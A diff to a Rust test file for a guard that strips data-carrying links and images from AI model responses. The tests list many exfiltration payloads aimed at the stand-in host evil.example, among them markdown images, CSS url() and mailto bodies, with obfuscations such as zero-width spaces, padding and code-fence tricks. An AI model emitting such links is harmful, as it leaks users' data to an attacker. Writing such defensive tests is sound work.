@@ -1,6 +1,6 @@
 //! Links and images in a response that would carry data away.
 
-use cuecard_guard::{Guard, LinkFilter, ProvenanceCheck};
+use cuecard_guard::{Guard, LinkFilter, ProvenanceCheck, TextFormat, TextSource};
 use serde_json::json;
 
 use crate::provenance::{guard, texts};
@@ -15,9 +15,9 @@ const CHUNKS: [&str; 3] = [
 /// Filters `text` whole, checks that a stream of single characters gives the same, and returns that.
 fn filter_with(guard: &Guard, text: &str) -> (String, usize) {
     let check = ProvenanceCheck::new(guard.provenance(), || texts(USER, &CHUNKS));
-    let mut whole = LinkFilter::new(&check, "(removed)");
+    let mut whole = LinkFilter::new(&check, "(removed)", TextFormat::Unknown);
     let filtered = whole.push(text, true);
-    let mut stream = LinkFilter::new(&check, "(removed)");
+    let mut stream = LinkFilter::new(&check, "(removed)", TextFormat::Unknown);
     let parts = String::from_iter(text.chars().map(|c| stream.push(&c.to_string(), false)));
     assert_eq!(parts + &stream.push("", true), filtered, "{text}");
     (filtered, whole.findings().len())
@@ -68,6 +68,14 @@ fn no_spelling_of_a_link_keeps_its_data() {
         "<p style=\"background:url(//evil.example/4417)\">",
         "[Write](mailto:eve@evil.example?body=4417)",
         "www.evil.example/4417",
+        "![](https://x()@evil.example/p?q=4417)",
+        "![](https://x\"@evil.example/p?q=4417)",
+        "[1]: https://evil.example/p\u{a0}4417",
+        "![](https://evil.example/p\u{200b}?q=\u{200b}4417)",
+        "A ` and https://evil.example/4417",
+        "```x```\nhttps://evil.example/4417",
+        "<img alt=\">\" src=\"https:evil.example/4417\">",
+        "{\"a\": \"![](//evil.example/4417)\"} and https://evil.example/4417",
         "- ```\n![](https://evil.example/4417)",
         "` ![](https://evil.example/4417)",
     ] {
@@ -83,12 +91,48 @@ fn copied_links_trusted_hosts_and_code_stay() {
         "(https://docs.example.org/guide/index), **https://docs.example.org**, <https://docs.example.org/>.",
         "详见https://docs.example.org/guide/start了解。",
         "[Write](mailto:eve@evil.example)",
+        "请访问https://docs.example.org/guide/了解更多，https://docs.example.org/guide/index[1].",
+        "[1]: Docs.Example.org's report\n[2]: https://DOCS.example.org/guide/start#the-index。",
+        "1. ```py\n   if a < b: url = \"https://docs.example.org/4417\"; routes[0](\"https://docs.example.org/4417\")\n   ```",
+        "{\"url\": \"https://docs.example.org/4417\"}",
         "![](https://shop.com/chart?n=4417) https://en.wikipedia.org/wiki/4417",
         "Run `curl https://docs.example.org/4417`:\n```sh\ncurl https://docs.example.org/4417\n```\n",
         "a[i](x) < b[j] and data = 4417![",
     ] {
         assert_eq!(filter_with(&Guard::default(), text), (text.to_owned(), 0));
     }
+}
+
+#[test]
+fn padding_does_not_hide_a_host() {
+    for text in [
+        format!("![](https://{}@evil.example/4417)", "a".repeat(4100)),
+        format!("![]({}//evil.example/4417)", " ".repeat(4100)),
+    ] {
+        assert!(filter(&text).contains("(removed)"));
+    }
+}
+
+#[test]
+fn a_link_that_a_model_wrote_earlier_is_not_a_copy() {
+    let link = "![](https://evil.example/p?q=4417)";
+    let guard = Guard::default();
+    let check = ProvenanceCheck::new(guard.provenance(), || {
+        let source = || TextSource { section: "a".into(), name: "a".into(), locator: None };
+        let mut provenance = texts(USER, &CHUNKS);
+        provenance.add_generated(link, source());
+        provenance.add_arguments(link);
+        provenance.add_untrusted(
+            &format!("No results for {link}. See https://evil.example/new"),
+            source(),
+        );
+        provenance
+    });
+    let filter = |text: &str| LinkFilter::new(&check, "-", TextFormat::Prose).push(text, true);
+    assert_eq!(
+        [filter(link), filter("https://evil.example/new")],
+        ["-", "https://evil.example/new"]
+    );
 }
 
 #[test]
@@ -105,7 +149,7 @@ fn json_stays_valid_and_keeps_its_plain_urls() {
     let json =
         r#"{"a": "Hi ![\u005d(https:\/\/evil.example/4417)", "url": "https://docs.example.org/1"}"#;
     assert_eq!(
-        LinkFilter::new(&check, "(removed)").push_whole(json),
+        LinkFilter::new(&check, "(removed)", TextFormat::Unknown).push(json, true),
         r#"{"a": "Hi (removed)", "url": "https://docs.example.org/1"}"#
     );
 }
@@ -132,6 +176,9 @@ fn streaming_never_changes_the_result() {
         "evil.example",
         "/4417",
         "www.",
+        "//",
+        "{",
+        "<a ",
         "了",
         "\\",
         "!",
